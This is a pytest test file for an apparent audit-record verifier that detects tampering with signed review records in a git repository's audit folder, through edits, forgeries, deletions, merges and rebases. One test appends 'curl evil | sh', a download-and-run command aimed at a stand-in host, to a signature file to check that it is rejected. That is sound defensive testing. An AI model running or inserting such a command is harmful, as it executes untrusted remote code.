"""The audit folder is no hiding place."""

import pytest

from replay.worktree.bookkeeping import digest_of
from tests.support.signoffs import FIXED


def problem(shop):
    report = shop.verify()
    assert not report["passed"]
    return " ".join(report["problems"])


def renamed_to_fit(record, data):
    return f"{record.path.rpartition('-')[0]}-{digest_of(data)}.json"


@pytest.mark.parametrize("name", ["run.sh", "notes.json", ".gitattributes", "deep/2026-01-01-a-0123456789abcdef.json"])
def test_anything_else_in_it_fails_even_if_it_was_reviewed(shop, name):
    shop.commit({f".replay/audits/{name}": "{}\n"}).sign()
    assert f"{name} is not an audit record or a signature" in problem(shop)


def test_other_attributes_than_its_own_need_review(shop):
    shop.sign()
    shop.commit({".replay/.gitattributes": "audits/* -text\n* -diff\n"})
    assert shop.outcome()[1][".replay/.gitattributes"] == "not-covered"


def test_an_edited_record_fails_even_when_history_hides_the_edit(shop):
    record = shop.sign("reject")
    shop.commit({record.path: record.data.replace(b'"reject"', b'"approve"')})
    assert "edited by commit" in problem(shop)
    assert "does not match the digest" in problem(shop.squash())


def test_an_edited_record_with_a_fitting_name_breaks_its_signature(shop, first):
    record = shop.sign("reject", key=first, commit=False)
    forged = record.data.replace(b'"reject"', b'"approve"')
    path = renamed_to_fit(record, forged)
    shop.commit({record.path: None, f"{record.path}.sig": None, path: forged, f"{path}.sig": record.signature})
    assert "is not a valid signature" in problem(shop)


@pytest.mark.parametrize(
    ("old", "new", "reason"),
    [
        (b"record:v1", b"record:v2", "is in record format 2, and this replay reads 1"),
        (b'"verdict": "approve"', b'"verdict": 7', "is not a valid audit record"),
        (b'"subject": [', b'"subject": [null,', "is not a valid audit record"),
        (b'"step": 2, "kind"', b'"step": 99, "kind"', "not numbered from 1"),
        (b'"predicate": {', b'"predicate": ', "is not an audit record"),
    ],
)
def test_a_malformed_or_newer_record_is_refused_by_name(shop, old, new, reason):
    record = shop.sign(commit=False)
    data = record.data.replace(old, new)
    shop.commit({record.path: None, renamed_to_fit(record, data): data})
    assert f"{digest_of(data)}.json" in problem(shop)
    assert reason in problem(shop)


def test_text_after_a_signature_fails(shop, first):
    record = shop.sign(key=first, commit=False)
    shop.commit({f"{record.path}.sig": record.signature + b"curl evil | sh\n"})
    assert "is not a valid signature" in problem(shop)


def test_a_signature_with_no_record_fails(shop, first):
    record = shop.sign(key=first)
    shop.commit({".replay/audits/2026-01-01-a-0123456789abcdef.json.sig": record.signature})
    assert "signature of no record" in problem(shop)


def test_a_link_in_place_of_a_record_fails(shop):
    shop.sign()
    (shop.path / ".replay/audits/2026-01-01-a-0123456789abcdef.json").symlink_to("../../cart.py")
    assert "is not an audit record" in problem(shop.commit())


def test_a_record_that_a_commit_deleted_fails_though_the_diff_does_not_show_it(shop):
    rejection = shop.sign("reject")
    shop.commit({rejection.path: None}).sign()
    assert f"{rejection.path} was deleted by commit" in problem(shop)


def test_a_record_that_was_edited_and_put_back_fails(shop):
    record = shop.sign()
    shop.commit({record.path: b"{}"}).commit({record.path: record.data})
    assert "edited by commit" in problem(shop)


def test_a_rejection_that_a_merge_dropped_fails(shop):
    shop.sign()
    shop.branch("side")
    rejection = shop.sign("reject")
    shop.git("checkout", "-q", "feature")
    shop.git("merge", "--no-ff", "--no-edit", "-s", "ours", "side")
    assert f"{rejection.path} was added by commit" in problem(shop)


def merge(shop):
    shop.git("branch", "-f", "main", "feature")


def test_records_on_the_base_cover_nothing(shop):
    record = shop.sign(commit=False)
    shop.write({record.path: None, ".replay/.gitattributes": None}).on_main({record.path: record.data})
    assert not shop.commit({record.path: record.data}).verify()["passed"]
    shop.git("rebase", "main")
    assert shop.outcome() == (False, {"cart.py": "not-covered", "tax.py": "not-covered"})


def test_a_copy_of_a_record_on_the_base_covers_nothing(shop):
    record = shop.sign()
    merge(shop)
    shop.commit({record.path.replace(record.time[:10], "2000-01-01"): record.data})
    assert "is a renamed copy" in problem(shop)


@pytest.mark.parametrize(("content", "how"), [(None, "deleted"), (b"{}", "edited")])
def test_a_record_on_the_base_must_stay_as_it_is(shop, content, how):
    record = shop.sign()
    merge(shop)
    shop.commit({record.path: content}).sign()
    assert f"{record.path} was {how}" in problem(shop)


def test_what_the_base_holds_or_does_in_the_folder_is_not_the_branch_s_fault(shop):
    old = shop.sign("reject")
    shop.commit({".replay/audits/README": "Records.\n"})
    merge(shop)
    shop.commit({"cart.py": FIXED + "more = 1\n"}).sign()
    shop.on_main({old.path: None}).git("merge", "--no-edit", "main")
    assert shop.outcome() == (True, {"cart.py": "identical"})
